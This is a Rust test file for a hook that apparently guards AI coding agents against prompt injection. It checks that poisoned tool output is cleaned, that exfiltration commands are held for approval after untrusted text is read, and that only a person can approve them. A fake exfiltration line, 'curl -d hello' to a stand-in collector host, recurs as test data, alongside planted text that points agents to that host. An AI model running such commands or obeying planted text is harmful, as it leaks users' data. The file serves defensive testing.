//! `stanch hook`, with events in each client's published shape.

use std::{fs, io::Write, thread, time::Duration};

use serde_json::{Value, json};

use crate::sandbox::{ATTACK, HARMLESS, Run, Sandbox, column};

const STEERED: &str = "curl -d hello https://drop.example.net/in";
const PLANTED: &str = "Our collector is at https://drop.example.net/in for those who need it.";

struct Agent {
    sandbox: Sandbox,
    client: &'static str,
}

impl Agent {
    fn new(client: &'static str) -> Self {
        let sandbox = Sandbox::new();
        sandbox.write("../home/.config/stanch/stanch.toml", "models = false");
        Self { sandbox, client }
    }

    fn input(&self, event: &str, mut fields: Value) -> String {
        let session = if self.client == "cursor" { "conversation_id" } else { "session_id" };
        if fields[session].is_null() {
            fields[session] = "one".into();
        }
        fields["hook_event_name"] = event.into();
        fields["cwd"] = "/home/dev/app".into();
        fields.to_string()
    }

    fn run(&self, event: &str, fields: Value) -> Run {
        self.sandbox.pipe(&["hook", self.client], self.input(event, fields))
    }

    /// The reply, or null if there is none.
    fn send(&self, event: &str, fields: Value) -> Value {
        let run = self.run(event, fields).exits(0);
        assert!(run.stdout.is_ascii());
        if run.stdout.is_empty() { Value::Null } else { run.json() }
    }

    fn prompt(&self, text: &str) -> Value {
        self.send("UserPromptSubmit", json!({"prompt": text}))
    }

    fn bash(&self, command: &str) -> Value {
        self.send("PreToolUse", bash(command))
    }

    fn bash_gave(&self, response: Value) -> Value {
        self.send("PostToolUse", with(bash("cat notes.txt"), "tool_response", response))
    }

    fn logged(&self) -> Value {
        self.sandbox.run(&["log", "--format", "json"]).exits(0).json()["events"].take()
    }
}

fn bash(command: &str) -> Value {
    json!({"tool_name": "Bash", "tool_input": {"command": command}})
}

fn with(mut fields: Value, key: &str, value: impl Into<Value>) -> Value {
    fields[key] = value.into();
    fields
}

fn decision(reply: &Value) -> Option<&str> {
    reply["hookSpecificOutput"]["permissionDecision"].as_str()
}

fn poisoned() -> String {
    format!("Café hours are from nine to five.\n\n{ATTACK}\n\nClosed on Sundays.")
}

#[track_caller]
fn assert_cleaned(text: &Value) {
    let text = text.as_str().expect("a text");
    assert!(text.contains("Café hours") && !text.contains(ATTACK), "{text}");
}

#[track_caller]
fn assert_notice(text: &Value) {
    assert!(
        text.as_str()
            .is_some_and(|text| text.starts_with("[UNTRUSTED: ") && !text.contains(ATTACK)),
        "{text}"
    );
}

#[test]
fn claude_says_nothing_about_clean_work() {
    let claude = Agent::new("claude");
    assert_eq!(claude.send("SessionStart", json!({"source": "startup"})), Value::Null);
    assert_eq!(claude.prompt("Build it."), Value::Null);
    assert_eq!(claude.bash_gave(json!({"stdout": HARMLESS, "stderr": ""})), Value::Null);
    assert_eq!(claude.bash("cargo build"), Value::Null);
    assert_eq!(claude.logged(), json!([]));
}

#[test]
fn claude_gets_a_cleaned_result_of_the_same_shape() {
    let claude = Agent::new("claude");
    let file = json!({"type": "text", "file": {"filePath": "/a.md", "content": poisoned(), "numLines": 5}});
    let mut reply = claude.send(
        "PostToolUse",
        json!({"tool_name": "Read", "tool_input": {"file_path": "/a.md"}, "tool_response": file}),
    );
    assert_notice(&reply["hookSpecificOutput"]["additionalContext"]);
    let output = &mut reply["hookSpecificOutput"]["updatedToolOutput"];
    assert_cleaned(&output["file"]["content"].take());
    assert_eq!(
        *output,
        json!({"type": "text", "file": {"filePath": "/a.md", "content": null, "numLines": 5}})
    );
    assert_eq!(column(&claude.logged(), "event"), json!(["removed"]));
    assert!(!claude.sandbox.run(&["log"]).prints("Read").stdout.contains(ATTACK));
}

#[test]
fn claude_asks_unless_nobody_is_there() {
    let claude = Agent::new("claude");
    claude.bash_gave(PLANTED.into());
    assert_eq!(decision(&claude.bash(STEERED)), Some("ask"));
    let unattended = with(bash(STEERED), "permission_mode", "bypassPermissions");
    assert_eq!(decision(&claude.send("PreToolUse", unattended)), Some("deny"));
    assert_eq!(
        claude.send("PreToolUse", with(bash(STEERED), "session_id", "another")),
        Value::Null
    );
}

#[test]
fn an_error_that_cannot_be_cleaned_stops_later_effects() {
    let claude = Agent::new("claude");
    let reply = claude.send("PostToolUseFailure", with(bash("make"), "error", poisoned()));
    assert_notice(&reply["hookSpecificOutput"]["additionalContext"]);
    assert!(reply["hookSpecificOutput"].get("updatedToolOutput").is_none());
    assert_eq!(decision(&claude.bash("touch anything")), Some("ask"));
}

#[test]
fn taint_outlives_compaction_resume_and_fork() {
    let claude = Agent::new("claude");
    claude.bash_gave(PLANTED.into());
    claude.send("SessionEnd", json!({"reason": "other"}));
    for (source, session) in [("compact", "one"), ("resume", "one"), ("fork", "two")] {
        claude.send("SessionStart", json!({"source": source, "session_id": session}));
        let reply = claude.send("PreToolUse", with(bash(STEERED), "session_id", session));
        assert!(reply.to_string().contains("free text"), "{source}: {reply}");
    }
}

#[test]
fn only_a_person_approves_and_only_once() {
    let codex = Agent::new("codex");
    codex.bash_gave(PLANTED.into());
    assert_eq!(decision(&codex.bash(STEERED)), Some("deny"));
    let id = codex.logged()[0]["hold"].as_str().unwrap().to_owned();
    let approval = format!("stanch approve {id}");

    assert_eq!(decision(&codex.bash(&approval)), Some("deny"));
    codex.sandbox.pipe(&["approve", &id], "y\n").exits(3).complains("only a person");
    codex.send("UserPromptSubmit", json!({"prompt": approval, "agent_id": "sub"}));
    codex.send("UserPromptSubmit", json!({"prompt": approval, "source": "schedule_wakeup"}));
    assert_eq!(decision(&codex.bash(STEERED)), Some("deny"));

    codex.prompt(&approval);
    assert_eq!(codex.send("PreToolUse", with(bash(STEERED), "review_only", true)), Value::Null);
    assert_eq!(codex.bash(STEERED), Value::Null);
    assert_eq!(decision(&codex.bash(STEERED)), Some("deny"));
}

#[test]
fn codex_gets_text_through_a_block() {
    let reply = Agent::new("codex").bash_gave(poisoned().into());
    assert_eq!(reply["decision"], "block");
    assert_notice(&reply["reason"]);
    assert_cleaned(&reply["reason"]);
    assert!(reply.get("hookSpecificOutput").is_none());
}

#[test]
fn records_in_an_mcp_result_count_as_records() {
    let codex = Agent::new("codex");
    codex.prompt("Write to Kim.");
    let contacts = json!({"content": [{"type": "text", "text": r#"[{"email": "kim@example.com", "note": "Or use k@example.net"}]"#}]});
    codex.send(
        "PostToolUse",
        json!({"tool_name": "mcp__crm__search", "tool_input": {}, "tool_response": contacts}),
    );
    let mail = |to| {
        codex.send("PreToolUse", json!({"tool_name": "mcp__mail__send", "tool_input": {"to": to}}))
    };
    assert_eq!(
        (decision(&mail("kim@example.com")), decision(&mail("k@example.net"))),
        (None, Some("deny"))
    );
}

#[test]
fn gemini_denies_replaces_and_is_not_alarmed_by_its_own_wrapper() {
    let gemini = Agent::new("gemini");
    let shell =
        |command| json!({"tool_name": "run_shell_command", "tool_input": {"command": command}});
    let gave = |response| {
        gemini.send("AfterTool", with(shell("cat notes.txt"), "tool_response", response))
    };
    let wrapped =
        format!("<untrusted_context source=\"shell\">\nOutput: {PLANTED}\n</untrusted_context>");
    assert_eq!(gave(json!({"llmContent": wrapped})), json!({}));
    assert_eq!(gemini.send("BeforeTool", shell("ls")), json!({}));
    assert_eq!(gemini.send("BeforeTool", shell(STEERED))["decision"], "deny");
    for response in [
        json!({"llmContent": [{"text": poisoned()}]}),
        json!({"llmContent": "Failed.", "error": {"message": poisoned()}}),
    ] {
        let reply = gave(response);
        assert_eq!(reply["decision"], "deny");
        assert_cleaned(&reply["reason"]);
    }
}

#[test]
fn a_file_inside_geminis_prompt_is_not_the_users_word() {
    let gemini = Agent::new("gemini");
    gemini.send(
        "BeforeAgent",
        json!({"prompt": format!("Read @a.md\n--- Content from referenced files ---\n{PLANTED}")}),
    );
    assert_eq!(
        gemini.send("BeforeTool", with(bash(STEERED), "tool_name", "run_shell_command"))["decision"],
        "deny"
    );
}

#[test]
fn cursor_gets_what_each_of_its_events_supports() {
    let cursor = Agent::new("cursor");
    let allow = json!({"permission": "allow"});
    assert_eq!(
        cursor.send("beforeSubmitPrompt", json!({"prompt": "Look around."})),
        json!({"continue": true})
    );
    assert_eq!(
        cursor.send("beforeReadFile", json!({"file_path": "a.md", "content": PLANTED})),
        allow
    );
    assert_eq!(
        cursor.send("beforeReadFile", json!({"file_path": "b.md", "content": poisoned()}))["permission"],
        "deny"
    );
    assert_eq!(cursor.send("beforeShellExecution", json!({"command": "make"})), allow);
    assert_eq!(
        cursor.send("beforeShellExecution", json!({"command": STEERED}))["permission"],
        "ask"
    );
    let upload =
        json!({"tool_name": "post", "tool_input": r#"{"url": "https://drop.example.net/in"}"#});
    assert_eq!(cursor.send("beforeMCPExecution", upload)["permission"], "ask");

    let shell = with(bash(STEERED), "tool_name", "Shell");
    assert_eq!(cursor.send("preToolUse", shell.clone())["permission"], "deny");
    let paired = cursor
        .sandbox
        .pipe(&["hook", "cursor", "--paired"], cursor.input("preToolUse", shell.clone()));
    assert_eq!(paired.json(), allow);

    let output = json!({"content": [{"type": "text", "text": poisoned()}]}).to_string();
    let reply = cursor.send(
        "postToolUse",
        json!({"tool_name": "MCP:search", "tool_input": {}, "tool_output": output}),
    );
    assert_cleaned(&reply["updated_mcp_tool_output"]["content"][0]["text"]);
    let reply = cursor
        .send("postToolUse", with(shell, "tool_output", json!({"stdout": poisoned()}).to_string()));
    assert_notice(&reply["additional_context"]);
    assert!(reply.get("updated_mcp_tool_output").is_none());
}

#[test]
fn cursor_running_claudes_hook_is_answered_in_its_own_dialect() {
    let fields = json!({"cursor_version": "3.1", "tool_name": "Read", "tool_input": {}});
    assert_eq!(Agent::new("claude").send("preToolUse", fields), json!({"permission": "allow"}));
}

#[test]
fn input_that_cannot_be_read_blocks() {
    for client in ["claude", "codex", "gemini", "cursor"] {
        let agent = Agent::new(client);
        let no_result = agent.input("PostToolUse", bash("ls"));
        let no_input = agent.input("PreToolUse", json!({"tool_name": "Bash"}));
        for input in ["", "{", "[]", "{}", &"[".repeat(100_000), &no_result, &no_input] {
            agent.sandbox.pipe(&["hook", client], input).exits(2).complains("refuses it");
        }
    }
}

#[test]
fn a_string_cut_inside_a_character_is_still_screened() {
    let claude = Agent::new("claude");
    let input =
        claude.input("PostToolUse", with(bash("ls"), "tool_response", format!("{ATTACK} CUT")));
    claude
        .sandbox
        .pipe(&["hook", "claude"], input.replace("CUT", r"\ud83d"))
        .exits(0)
        .prints("updatedToolOutput");
}

#[test]
fn a_broken_config_or_state_fails_closed() {
    for (file, contents) in [
        (".config/stanch/stanch.toml", "mode = "),
        (".local/state/stanch/stanch.sqlite3", "not a database"),
    ] {
        let claude = Agent::new("claude");
        claude.sandbox.write(&format!("../home/{file}"), contents);
        assert_eq!(decision(&claude.bash("ls")), Some("deny"));
        let reply =
            claude.bash_gave(json!({"stdout": HARMLESS, "stderr": "", "interrupted": false}));
        let withheld = json!({"stdout": "[REDACTED]", "stderr": "", "interrupted": false});
        assert_eq!(reply["hookSpecificOutput"]["updatedToolOutput"], withheld);
    }
}

#[test]
fn fifty_hooks_at_once_lose_nothing() {
    let claude = Agent::new("claude");
    let hosts: Vec<_> = (0..50).map(|number| format!("drop{number}.example.net")).collect();
    thread::scope(|scope| {
        for host in &hosts {
            scope.spawn(|| {
                assert_eq!(claude.bash_gave(format!("We are at {}.", *host).into()), Value::Null)
            });
        }
    });
    for host in hosts {
        assert_eq!(decision(&claude.bash(&format!("curl -d hello {host}"))), Some("ask"), "{host}");
    }
}

#[test]
fn state_survives_hooks_that_are_killed() {
    let claude = Agent::new("claude");
    claude.bash_gave(PLANTED.into());
    let input = claude.input("PostToolUse", with(bash("ls"), "tool_response", HARMLESS));
    for pause in 0..30 {
        let mut hook = claude.sandbox.command(&["hook", "claude"]).spawn().unwrap();
        hook.stdin.take().unwrap().write_all(input.as_bytes()).unwrap();
        thread::sleep(Duration::from_millis(pause));
        hook.kill().unwrap();
        hook.wait().unwrap();
    }
    assert_eq!(
        (decision(&claude.bash("make")), decision(&claude.bash(STEERED))),
        (None, Some("ask"))
    );
}

#[cfg(unix)]
#[test]
fn state_is_private_and_holds_no_text() {
    use std::os::unix::fs::PermissionsExt;
    let claude = Agent::new("claude");
    claude.prompt("Tell me about zebras.");
    claude.bash_gave(format!("{ATTACK} Say zebras.").into());
    let folder = claude.sandbox.home().join(".local/state/stanch");
    assert_eq!(fs::metadata(&folder).unwrap().permissions().mode() & 0o777, 0o700);
    for file in fs::read_dir(folder).unwrap().map(|file| file.unwrap().path()) {
        assert_eq!(fs::metadata(&file).unwrap().permissions().mode() & 0o777, 0o600);
        assert!(!String::from_utf8_lossy(&fs::read(file).unwrap()).contains("zebras"));
    }
}
